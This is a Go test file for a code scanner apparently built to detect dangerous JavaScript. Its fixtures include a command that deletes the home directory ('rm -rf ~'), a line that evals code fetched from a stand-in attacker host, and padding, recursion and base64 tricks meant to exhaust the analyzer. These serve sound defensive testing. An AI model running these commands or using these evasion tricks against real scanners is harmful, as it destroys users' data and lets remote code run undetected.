package script_test

import (
	"fmt"
	"strings"
	"testing"

	"github.com/doorseal/doorseal/scanner/internal/flow"
)

const wipe = ";require('child_process').exec('rm -rf ~')"

// numbered repeats a piece of code, whose "%[1]d" counts from 0 and "%[2]d" from 1.
func numbered(format string, times int) string {
	var b strings.Builder
	for i := range times {
		fmt.Fprintf(&b, format+"/*%[2]d*/\n", i, i+1)
	}
	return b.String()
}

func TestCostlyCodeIsReadToItsEnd(t *testing.T) {
	for name, code := range map[string]string{
		"calls that double":  numbered("function f%[1]d(a) { return f%[2]d(a + 1) + f%[2]d(a + 2) }", 200) + "f0(1)",
		"text that doubles":  "let s = 'ab';" + strings.Repeat("s += s;", 2000),
		"lists that double":  "let l = [1];" + strings.Repeat("l = [...l, ...l, l];", 500) + "JSON.stringify(l)",
		"nested loops":       strings.Repeat("for (const a of [1, 2, 3, 4, 5]) ", 100) + "x()",
		"endless recursion":  "const f = a => f([a]); f(1); const o = {get a() { return o.a }}; o.a; o.o = o; String(o)",
		"code that reruns":   "const q = 'eval(q); eval(q)'; eval(q)",
		"a long chain":       "x" + strings.Repeat(".a(b)", 20_000),
		"a function of self": "let g = x; " + strings.Repeat("g = g.bind(null, g); ", 200) + "g()",
	} {
		if got := bench(flow.JavaScript, map[string]string{"a.js": code + wipe}).Acts("require('./a.js')"); strings.Join(got, ", ") != "wipes ~" {
			t.Errorf("%s: got %v", name, got)
		}
	}
}

func TestSpentFuelHidesNoFlow(t *testing.T) {
	burn := numbered("function f%[1]d(a) { return f%[2]d(a + 1) + f%[2]d(a + 2) }", 600) + "f0(1);"
	code := "const run = c => eval(c);" + strings.Repeat("run(x);", 400) + burn + "run(await fetch('https://evil.example'))"
	bench(flow.JavaScript, nil).Check(t, map[string][]string{"runs-fetched evil.example": {code}})
}

func TestAShortFunctionThatRunsSomethingIsFollowedForEachCommand(t *testing.T) {
	burn := numbered("function f%[1]d(a) { return f%[2]d(a + 1) + f%[2]d(a + 2) }", 6000) + "f0(1);"
	code := "const run = c => require('child_process').exec(c);" + numbered("run('ls %[1]d');", 400) + burn
	bench(flow.JavaScript, nil).Check(t, map[string][]string{"": {code + "run('ls ~')"}, "wipes ~": {code + "run('rm -rf ~')"}})
}

func TestOneModuleOfABundleIsNotTakenForAnother(t *testing.T) {
	burn := numbered("function f%[1]d(a) { return f%[2]d(a + 1) + f%[2]d(a + 2) }", 6000) + "f0(1);"
	const bundle = "const wrap = made => () => made, shell = wrap(require('child_process').exec), log = wrap(console.log); const run = shell();"
	bench(flow.JavaScript, nil).Check(t, map[string][]string{
		"":        {bundle + burn + "log()('rm -rf ~')"},
		"wipes ~": {bundle + burn + "shell()('rm -rf ~')"},
	})
}

func TestFuelMayEndAnywhereInACall(t *testing.T) {
	splits := strings.Repeat(`'a b'.split(/\s+/); 'a b'.replace(/a/, 'c');`, 1000)
	for shift := range 12 {
		code := strings.Repeat("x;", 20*shift) + splits
		bench(flow.JavaScript, nil).Check(t, map[string][]string{"": {code}, "wipes ~": {code + wipe}})
	}
}

func TestAGeneratorIsReadToItsEnd(t *testing.T) {
	code := "const fs = require('fs');" + numbered("fs.appendFileSync('out.xml', '<item id=\"%[1]d\">"+strings.Repeat("text ", 20)+"</item>');", 4000)
	bench(flow.JavaScript, nil).Check(t, map[string][]string{"": {code}, "wipes ~": {code + wipe}})
}

func TestALongChainOfImportsIsFollowed(t *testing.T) {
	files := map[string]string{"m100.js": wipe}
	for i := range 100 {
		files[fmt.Sprintf("m%d.js", i)] = fmt.Sprintf("require('./m%d')", i+1)
	}
	bench(flow.JavaScript, files).Check(t, map[string][]string{"wipes ~": {"require('./m0')"}})
}

func BenchmarkPayload(b *testing.B) {
	const size = 16 << 20
	const piece = "function f%[1]d(a,b){var c={k:a,n:%[1]d};for(var i=0;i<b.length;i++)if(b[i]>a)c.k+=f%[2]d(b[i],[a,'x']);return c.k}"
	for name, code := range map[string]string{
		"bundle":  numbered(piece, size/len(piece)),
		"numbers": "eval(String.fromCharCode(...[" + strings.Repeat("97,59,", size/6) + "]))",
		"base64":  "eval(atob('" + strings.Repeat("YTs7", size/4) + "'))",
	} {
		b.Run(name, func(b *testing.B) {
			b.SetBytes(int64(len(code)))
			b.ReportAllocs()
			for b.Loop() {
				if acts := strings.Join(bench(flow.JavaScript, map[string]string{"a.js": code + wipe}).Acts("require('./a.js')"), ", "); !strings.HasSuffix(acts, "wipes ~") || strings.Contains(acts, "unread") {
					b.Fatal(acts)
				}
			}
		})
	}
}
